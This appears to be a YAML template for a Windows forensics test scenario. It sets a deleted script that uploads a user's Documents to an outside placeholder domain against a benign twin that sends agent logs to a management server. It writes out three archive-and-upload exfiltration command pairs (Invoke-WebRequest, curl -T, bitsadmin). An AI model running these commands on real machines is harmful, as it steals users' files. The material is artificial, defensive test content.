# A deleted script sent documents away. In the twin it sent the agent's logs to the management
# server.
platform: windows
sources: [disk, timeline]
inconclusive: [timeline, sysmon]
values:
  script: C:\Windows\Temp\<word1>.<extension>
  malicious: {what: <home>\Documents\*, url: 'https://<domain1>/<word2>'}
  benign: {what: C:\ProgramData\Fleet\logs\*, url: 'https://<manager>/diagnostics'}
procedures:
  - {extension: ps1, engine: <powershell>, text: "Compress-Archive <what> $env:TEMP\\a.zip\nInvoke-WebRequest -Method Put -InFile $env:TEMP\\a.zip -Uri <url>"}
  - {extension: bat, engine: <cmd>, text: "tar -a -cf %TEMP%\\a.zip <what>\ncurl -T %TEMP%\\a.zip <url>"}
  - {extension: cmd, engine: <cmd>, text: "7z a %TEMP%\\a.7z <what>\nbitsadmin /transfer j /upload <url> %TEMP%\\a.7z"}
steps:
  - write: {by: <svchost>, path: <script>, text: <text>, deleted: true}
  - run: {image: <engine>, args: <script>, parent: <svchost>, state: exited}
iocs: [{type: path, value: <script>}, {type: url, value: <url>}]
allowed: [{type: domain, value: <domain1>}]
techniques: [T1560.001, [T1567, T1048, T1041]]
allowed_techniques: [T1197, T1053.005]
